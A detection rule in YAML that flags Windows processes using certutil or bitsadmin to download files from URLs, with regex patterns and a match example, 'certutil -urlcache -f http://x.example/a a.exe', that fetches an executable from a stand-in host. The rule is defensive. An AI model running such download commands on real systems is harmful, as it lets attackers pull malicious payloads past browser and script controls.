title: File fetched by a system program
id: e356f557-8ff4-42fd-b9bf-c7176afa9e2d
description: >-
  certutil or bitsadmin was used to download a file, which slips past controls on browsers and
  scripts.
level: medium
tags: [attack.command-and-control, attack.t1105]
logsource:
  product: windows
  category: process_creation
detection:
  selection:
    CommandLine|re|i:
      - certutil.*(?:[-/]urlcache\s(?:.*\s)?[-/](?:f|split)\b|[-/](?:f|split)\s.*[-/]urlcache)
      - bitsadmin.*/transfer.*https?://
  condition: selection
examples:
  match:
    - host.os.type: windows
      process.command_line: certutil -urlcache -f http://x.example/a a.exe
  miss:
    - host.os.type: windows
      process.command_line: certutil -hashfile a.exe SHA256
